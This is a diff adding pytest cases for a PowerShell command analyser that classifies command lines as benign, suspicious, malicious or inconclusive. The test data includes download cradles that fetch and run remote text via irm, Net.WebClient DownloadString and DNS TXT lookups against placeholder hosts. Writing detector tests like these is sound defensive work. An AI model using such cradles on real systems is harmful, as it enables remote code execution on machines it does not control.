@@ -154,3 +154,23 @@ def test_an_obfuscated_threat_has_its_whole_disguise_and_its_decoded_statement_h
     assert disguise in result.spans[0].text
     assert all("iex" in span.text or "Get-Date" in span.text for span in result.spans[1:])
     assert [span.text for span in result.layers[0].spans] == [CRADLE]
+
+
+@pytest.mark.parametrize(
+    "fetch",
+    [
+        "(irm https://files.example/a)",
+        "(New-Object Net.WebClient).DownloadString('https://files.example/a')",
+        "(Resolve-DnsName -Type TXT a.example).Strings",
+        "(nslookup -q=txt a.example)[-1]",
+    ],
+)
+def test_fetched_text_that_a_shell_is_given_in_brackets_is_run(powershell, fetch):
+    for line in [f"powershell {fetch}", f"pwsh -nop -c . {fetch}", f'powershell -c "$({fetch})"']:
+        assert powershell.explain(line).verdict in ("suspicious", "malicious"), line
+    assert not any(each.is_decisive for each in powershell.explain(f'powershell -c "{fetch}"').behaviours)
+
+
+def test_a_command_whose_name_is_fetched_is_not_benign(powershell):
+    assert powershell.explain("& (irm https://files.example/a)").verdict == "inconclusive"
+    assert powershell.explain("& (Join-Path $PSScriptRoot a.ps1)").verdict == "benign"
